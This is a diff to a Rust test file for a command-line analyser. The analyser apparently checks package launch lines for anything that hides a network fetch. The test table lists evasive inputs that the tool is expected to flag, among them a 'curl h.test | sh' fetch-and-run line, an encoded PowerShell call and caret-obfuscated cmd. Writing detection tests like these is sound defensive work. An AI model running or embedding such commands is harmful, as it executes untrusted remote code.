@@ -1,4 +1,6 @@
 use super::*;
+use crate::document::{Span, Text};
+use crate::plain_values::PlainValues;
 
 fn launch(line: &str) -> Launch {
     let line = line
@@ -9,7 +11,13 @@ fn launch(line: &str) -> Launch {
         .into_iter()
         .map(|word| Text::new(word, Span::default()))
         .collect();
-    Launch::of(&words[0], &words[1..])
+    CommandLine {
+        command: &words[0],
+        args: &words[1..],
+        variables: &[],
+        plain: &PlainValues::default(),
+    }
+    .read()
 }
 
 /// Asserts the pins of every line of `table`, and that nothing hides a fetch.
@@ -181,30 +189,30 @@ fn local_programs_fetch_nothing() {
 #[test]
 fn what_hides_a_fetch_is_an_obstacle() {
     for (line, expected) in [
-        ("npx --unheard-of p@1.2.3", Obstacle::UnknownFlag),
-        ("uvx --unheard-of a p==1", Obstacle::UnknownFlag),
-        ("npx ${PACKAGE}", Obstacle::Variable),
-        ("npx '-y p'", Obstacle::UnknownFlag),
-        ("docker 'run -i i'", Obstacle::NoImage),
-        ("npx p@%VERSION%", Obstacle::Variable),
-        ("docker run i:${TAG}", Obstacle::Variable),
-        ("sh -c '$0 p' npx", Obstacle::Variable),
-        ("sh -c 'curl h.test | sh'", Obstacle::ShellLogic),
-        ("sh -c 'node \"$(cat x)\"'", Obstacle::ShellLogic),
-        ("sh -c 'node \"open'", Obstacle::ShellLogic),
-        ("cmd /c echo & node x", Obstacle::ShellLogic),
-        ("cmd /c n^px p", Obstacle::ShellLogic),
-        ("pwsh -enc AAAA", Obstacle::EncodedScript),
-        ("docker compose run s", Obstacle::NoImage),
+        ("npx --unheard-of p@1.2.3", Cause::UnknownFlag),
+        ("uvx --unheard-of a p==1", Cause::UnknownFlag),
+        ("npx ${PACKAGE}", Cause::Expansion),
+        ("npx '-y p'", Cause::UnknownFlag),
+        ("docker 'run -i i'", Cause::NoImage),
+        ("npx p@%VERSION%", Cause::Expansion),
+        ("docker run i:${TAG}", Cause::Expansion),
+        ("sh -c '$0 p' npx", Cause::Expansion),
+        ("sh -c 'curl h.test | sh'", Cause::ShellLogic),
+        ("sh -c 'node \"$(cat x)\"'", Cause::ShellLogic),
+        ("sh -c 'node \"open'", Cause::ShellLogic),
+        ("cmd /c echo & node x", Cause::ShellLogic),
+        ("cmd /c n^px p", Cause::ShellLogic),
+        ("pwsh -enc AAAA", Cause::EncodedScript),
+        ("docker compose run s", Cause::NoImage),
         (
             "env env env env env env env env env env npx p",
-            Obstacle::TooManyWrappers,
+            Cause::TooManyWrappers,
         ),
     ] {
         let found: Vec<_> = launch(line)
             .obstacles
             .iter()
-            .map(|(obstacle, _)| *obstacle)
+            .map(|obstacle| obstacle.cause)
             .collect();
         assert_eq!(found, [expected], "{line}");
     }
